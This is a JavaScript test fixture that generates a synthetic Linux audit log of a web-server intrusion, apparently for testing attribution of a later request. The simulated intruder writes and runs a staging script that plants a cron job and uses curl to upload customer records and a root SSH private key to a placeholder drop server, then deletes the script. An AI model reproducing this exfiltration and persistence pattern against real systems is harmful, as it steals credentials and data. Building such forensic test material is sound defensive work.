// Writes the audit log of a small intrusion, for tests that need a story with an attribution.

export const INTRUDER = "192.0.2.66";
/** This client's request is the first to read the page that the intruder has added. */
export const VISITOR = "192.0.2.77";
export const DROP_SERVER = "203.0.113.9";
/** The intruder leaves this many files, which is more than a story has room for. */
export const LITTER_COUNT = 100;

const SYSCALLS = {
  read: 0,
  write: 1,
  open: 2,
  close: 3,
  socket: 41,
  connect: 42,
  accept: 43,
  fork: 57,
  execve: 59,
  unlink: 87,
};
const SERVER = { pid: 100, ppid: 1, exe: "/usr/sbin/reportd" };

const hex = (data) => Buffer.from(data).toString("hex").toUpperCase();

function sockaddr(address, port) {
  const bytes = [
    2,
    0,
    port >> 8,
    port & 255,
    ...address.split(".").map(Number),
    ...Array(8).fill(0),
  ];
  return ["SOCKADDR", `saddr=${hex(bytes)}`];
}

/** Collects the audit records of system calls, which it spaces 10 ms apart. */
class AuditLog {
  lines = [];
  inodes = new Map();
  serial = 0;
  timeMs = 1_700_000_000_000;
  lastPid = SERVER.pid;

  call({ pid, ppid, exe }, name, fields, ...records) {
    this.timeMs += 10;
    const stamp = `msg=audit(${(this.timeMs / 1000).toFixed(3)}:${++this.serial}):`;
    const caller = `ppid=${ppid} pid=${pid} uid=0 euid=0 comm="${exe.split("/").at(-1)}" exe="${exe}"`;
    const syscall = [
      "SYSCALL",
      `arch=c000003e syscall=${SYSCALLS[name]} success=yes ${fields} ${caller}`,
    ];
    for (const [type, text] of [syscall, ...records])
      this.lines.push(`type=${type} ${stamp} ${text}`);
  }

  path(path, nameType = "NORMAL") {
    if (!this.inodes.has(path)) this.inodes.set(path, this.inodes.size + 10);
    const file = `name=${hex(path)} inode=${this.inodes.get(path)} dev=08:01 mode=0100755`;
    return ["PATH", `item=0 ${file} nametype=${nameType}`];
  }

  spawn(parent, exe, ...args) {
    const child = { pid: ++this.lastPid, ppid: parent.pid, exe };
    const argv = [exe, ...args].map((argument, index) => `a${index}=${hex(argument)}`);
    this.call(parent, "fork", `exit=${child.pid} a0=0`);
    this.call(
      child,
      "execve",
      "exit=0 a0=0",
      ["EXECVE", `argc=${argv.length} ${argv.join(" ")}`],
      this.path(exe),
    );
    return child;
  }

  read(process, path) {
    this.call(process, "open", "exit=7 a0=0 a1=0", this.path(path));
    this.call(process, "read", "exit=100 a0=7");
    this.call(process, "close", "exit=0 a0=7");
  }

  create(process, path) {
    this.call(process, "open", "exit=7 a0=0 a1=41", this.path(path, "CREATE"));
    this.call(process, "write", "exit=100 a0=7");
    this.call(process, "close", "exit=0 a0=7");
  }

  /** Has the server take a request from a client, do some work, and answer. */
  serve(address, work) {
    this.timeMs += 60_000;
    this.call(SERVER, "accept", "exit=4 a0=3", sockaddr(address, 40_000 + (this.serial % 20_000)));
    this.call(SERVER, "read", "exit=100 a0=4");
    work();
    this.call(SERVER, "write", "exit=100 a0=4");
    this.call(SERVER, "close", "exit=0 a0=4");
  }
}

/**
 * Returns a log in which a server takes many ordinary requests, and then one that plants a script
 * and runs it. The script leaves a cron job of the given name, adds a page, and uploads a key. The
 * next request reads that page and runs `whoami`, for which either request may be to blame.
 */
export function intrusionLog(cronJobName) {
  const log = new AuditLog();
  for (let client = 1; client <= 30; client++) {
    log.serve(`198.51.100.${client}`, () => log.read(SERVER, "/srv/reports/index.txt"));
  }
  log.serve(INTRUDER, () => {
    log.create(log.spawn(SERVER, "/usr/bin/tee", "/tmp/stage.sh"), "/tmp/stage.sh");
    const script = log.spawn(SERVER, "/usr/bin/dash", "/tmp/stage.sh");
    log.read(script, "/tmp/stage.sh");
    log.create(script, "/srv/reports/new.txt");
    log.create(script, `/etc/cron.d/${cronJobName}`);
    for (let index = 0; index < LITTER_COUNT; index++)
      log.create(script, `/srv/litter/${index}.txt`);

    const files = ["/srv/customers.csv", "/root/.ssh/id_rsa"];
    const curl = log.spawn(
      script,
      "/usr/bin/curl",
      ...files.flatMap((path) => ["-T", path]),
      DROP_SERVER,
    );
    for (const path of files) log.read(curl, path);
    log.call(curl, "socket", "exit=5 a0=2 a1=1 a2=0");
    log.call(curl, "connect", "exit=0 a0=5", sockaddr(DROP_SERVER, 443));
    log.call(curl, "write", "exit=200 a0=5");
    log.call(script, "unlink", "exit=0 a0=0", log.path("/tmp/stage.sh", "DELETE"));
  });
  log.serve(VISITOR, () => {
    log.read(SERVER, "/srv/reports/new.txt");
    log.spawn(SERVER, "/usr/bin/whoami");
  });
  return `${log.lines.join("\n")}\n`;
}
